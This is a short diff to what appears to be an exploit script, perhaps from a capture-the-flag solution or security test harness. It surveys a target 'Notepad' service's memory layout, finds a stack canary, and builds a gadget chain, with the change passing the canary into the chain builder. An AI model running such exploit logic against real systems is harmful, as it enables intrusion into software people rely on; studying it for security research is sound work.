@@ -73,7 +73,7 @@ class _LeakedCode(Code):
 def _run(attacker: Attacker) -> None:
     layout = survey(attacker)
     canary = find_canary(attacker, layout, DRAFT)
-    gap = relay.return_gap(Code(attacker.copy, layout.base), layout, DRAFT.owner)
+    gap = relay.return_gap(Code(attacker.copy, layout.base), layout, layout.owner)
 
     target = Notepad(attacker.connect())
     target.edit()
@@ -95,7 +95,8 @@ def _run(attacker: Attacker) -> None:
 
     with attacker.attempting("find gadgets"):
         starts = flow.starts(relay.in_bodies(live))
-        chain = relay.relay_chain(attacker, code, starts, live.span("saved_note"), secrets=secrets)
+        note = live.span("saved_note")
+        chain = relay.relay_chain(attacker, code, starts, note, secrets=secrets, canary=canary)
     relay.report_chain(attacker, "find gadgets", chain, live)
 
     code.await_latency()
